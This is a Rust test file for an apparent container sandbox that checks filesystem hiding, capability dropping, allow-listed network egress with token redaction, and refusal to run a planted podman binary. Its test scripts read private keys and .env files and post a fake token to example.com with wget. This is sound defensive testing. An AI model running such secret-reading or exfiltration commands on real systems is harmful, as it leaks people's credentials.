//! What a container can reach.

use super::with_engine;
use crate::kit::{self, User, random_text};

#[test]
fn a_container_has_the_workspace_the_callers_id_and_nothing_more() {
    kit::sealed_as_both(|world| {
        with_engine(world, |engine| {
            let outside = world.write("~/notes", "planted");
            // Podman's service cannot take the quotes that its command line can.
            let odd = if world.user == User::Root {
                "a,b \"c\""
            } else {
                "a b:c"
            };
            world.write(format!("{odd}/.env"), "planted");
            world.write("private/key", "planted");
            world.write("private/shown", "shown");
            world.write("docs/v1/page", "kept");
            let policy = "filesystem: {hide: ['**/.env', private], expose: private/shown, \
                read_only: docs/v1, write: ~/notes}\nenv: {set: {CHOSEN: /chosen}}";
            let script = format!(
                "echo made > made; id -u; grep -hE '^Cap(Eff|Bnd)' /proc/self/status; \
                 ls /sys/class/net; echo $FROM_IMAGE $PATH $PLAIN $CHOSEN $JAVA_HOME $DB_PASSWORD; \
                 touch ~/x /tmp/x && whoami; cat private/shown private/key a*/.env {outside:?}; \
                 touch /opt/x; rm docs/v1/page; mv docs gone; echo 'x' > .envrc"
            );
            let run = engine.under(policy, &script).env("PLAIN", "plain");
            let run = (run
                .env("JAVA_HOME", "/opt/java")
                .env("DB_PASSWORD", "planted"))
            .run();
            let (id, none) = (world.user.id(), "0".repeat(16));
            let name = if id == 0 { "root" } else { "agent" };
            assert_eq!(
                run.ok(),
                format!(
                    "{id}\nCapEff:\t{none}\nCapBnd:\t{none}\nlo\nyes /bin plain /chosen\n{name}\nshown"
                )
            );
            run.says("/opt/x: Read-only")
                .says("cannot reach")
                .says("held .envrc");
            assert_eq!(world.read("made"), "made\n");
            assert_eq!(world.read("docs/v1/page"), "kept");
            assert!(engine.is_idle());
        });
    });
}

#[test]
fn a_containers_traffic_is_decided_scanned_and_recorded() {
    kit::sealed_as_both(|world| {
        with_engine(world, |engine| {
            let (origin, other) = (world.http("example.com"), world.http("other.example.com"));
            let service = world.origin("127.0.0.1").port(8000).start();
            let token = format!("{}_{}", "ghp", random_text(36));
            world.write("token", &token);
            let script = "wget -qO- http://example.com/a; echo; wget -Y off -qO- http://example.com/b; \
                wget -Y off -qO- http://localhost:8000/; wget -qO- http://other.example.com/; \
                wget -qO- --post-file token http://example.com/c; echo; cat token";
            let run = engine.run(["--allow", "example.com", "--host-port", "8000"], script);
            let run = run.run();
            run.says("refused other.example.com");
            assert!(run.ok().contains("[REDACTED:") && !run.stdout.contains(&token));
            let targets = origin.requests().into_iter().map(|request| request.target);
            assert_eq!(targets.collect::<Vec<_>>(), ["/a", "/b"], "{run:?}");
            assert_eq!((other.connections(), service.requests().len()), (0, 1));
            world.audit_event(|event| event["host"] == "other.example.com");
        });
    });
}

#[test]
fn a_rule_that_comes_off_ends_the_command() {
    kit::sealed_as_root(|world| {
        with_engine(world, |engine| {
            world.write(".env", "old");
            let run = engine.under("filesystem: {hide: .env}", "echo started; sleep 50");
            let run = run.spawn();
            run.wait_for_stdout("started");
            std::fs::rename(world.write("new", "new"), world.path(".env")).unwrap();
            run.wait().exits(125).says("the host replaced");
        });
    });
}

#[test]
fn an_engine_in_the_workspace_is_never_run() {
    kit::sealed(|world| {
        let planted = world.write_with_mode("bin/podman", "#!/bin/sh\n: > $HOME/ran", 0o755);
        let run = |flags: &[&str]| {
            let run = world
                .cmd("/srv/bin/egressd")
                .args(["run", "--container", "any"]);
            let run = run.args(flags).args(["--", "true"]);
            run.env(
                "PATH",
                format!("{}:/srv/tools", planted.parent().unwrap().display()),
            )
        };
        std::fs::create_dir("/srv/tools").unwrap();
        for tool in ["setpriv", "unshare"] {
            std::os::unix::fs::symlink(format!("/usr/bin/{tool}"), format!("/srv/tools/{tool}"))
                .unwrap();
        }
        run(&[]).run().exits(125).says("no podman or docker");
        assert!(!world.path("~/ran").exists());
        let elsewhere = world.mkdir("~/elsewhere");
        let trusted = run(&["--repo", elsewhere.to_str().unwrap()]).run();
        trusted.exits(125).says("before the container called back");
        assert!(world.path("~/ran").exists());
    });
}
